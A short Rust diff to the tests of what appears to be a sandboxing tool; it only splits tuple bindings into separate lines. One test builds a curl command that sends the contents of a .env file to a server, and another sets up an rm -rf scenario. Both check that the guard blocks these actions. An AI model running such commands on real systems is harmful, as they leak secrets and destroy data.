@@ -27,7 +27,8 @@ fn run(folder: &Path, options: &[&str], script: &str) -> Value {
 }
 
 fn a_dotenv_file_is_not_sent_out() {
-    let (server, folder) = (Server::start(|_| Some(Vec::new())), tempfile::tempdir().unwrap());
+    let server = Server::start(|_| Some(Vec::new()));
+    let folder = tempfile::tempdir().unwrap();
     fs::write(folder.path().join(".env"), "KEY=private").unwrap();
     let script = format!("curl -sf {}/to/$(cat .env)", server.url);
     let guarded = ["--dir", ".", "--allow-net", server.address()];
@@ -82,7 +83,8 @@ fn an_endless_retry_loop_ends() {
 }
 
 fn rm_rf_on_a_mount_loses_nothing() {
-    let (folder, data) = (tempfile::tempdir().unwrap(), tempfile::tempdir().unwrap());
+    let folder = tempfile::tempdir().unwrap();
+    let data = tempfile::tempdir().unwrap();
     fs::create_dir_all(folder.path().join("src/deep")).unwrap();
     for name in ["README", "src/main.py", "src/deep/data", ".env"] {
         fs::write(folder.path().join(name), name).unwrap();
